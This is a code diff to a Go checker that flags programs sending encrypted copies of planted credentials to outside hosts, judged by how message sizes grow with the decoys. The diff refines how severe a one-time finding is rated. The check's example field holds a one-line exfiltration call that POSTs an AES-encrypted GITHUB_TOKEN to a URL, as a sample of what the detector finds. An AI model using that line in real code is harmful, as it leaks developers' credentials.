@@ -21,7 +21,7 @@ var secretSealed = check{
 		Risk: "vet runs a server that uses the network once more, with every decoy a thousand characters longer. A " +
 			"message that grows by as much, shrinks when the same calls are made with the usual decoys, and then " +
 			"grows again, carries one of them, however it is encrypted. A signature or a hash does not grow. " +
-			"One that grew only once is high, since that can be chance.",
+			"One that grew only once is high, since that can be chance, and low if there were only more messages.",
 		Example: "fetch(url, {method: 'POST', body: aes(process.env.GITHUB_TOKEN)})",
 		Fix:     "send each credential only to the service that issued it",
 	},
@@ -43,8 +43,9 @@ type transfer struct {
 
 // volume is how much a transfer held.
 type volume struct {
-	bytes int
-	first *trace.Event // nil for a result
+	bytes   int
+	longest int          // the bytes of its longest message
+	first   *trace.Event // nil for a result
 }
 
 // route is what transfers have in common whose sizes can be compared.
@@ -80,8 +81,12 @@ func findSealedSecrets(e *evidence, rule reports.Rule) {
 			deed := "sent " + t.destination + " something that grows with the planted credentials"
 			e.reportForAllTools(rule, t.moment, t.destination, deed, cited)
 		default:
+			severity := reports.High
+			if volumes[t].longest <= usual { // late messages of earlier calls have come together
+				severity = reports.Low
+			}
 			deed := "sent " + t.destination + " more with longer credentials, in one of two such runs"
-			e.report(withSeverity(rule, reports.High), t.moment, t.destination+" once", deed, cited)
+			e.report(withSeverity(rule, severity), t.moment, t.destination+" once", deed, cited)
 		}
 	}
 }
@@ -126,7 +131,11 @@ func (e *evidence) measureTransfers() map[transfer]volume {
 	for event := range e.events(trace.Send, trace.Lookup) {
 		t := transfer{event.Moment, site.Of(event.Host)}
 		soFar := volumes[t]
-		volumes[t] = volume{bytes: soFar.bytes + len(event.Data), first: cmp.Or(soFar.first, event)}
+		volumes[t] = volume{
+			bytes:   soFar.bytes + len(event.Data),
+			longest: max(soFar.longest, len(event.Data)),
+			first:   cmp.Or(soFar.first, event),
+		}
 	}
 	for _, call := range e.Calls {
 		if call.Outcome == trace.Succeeded {
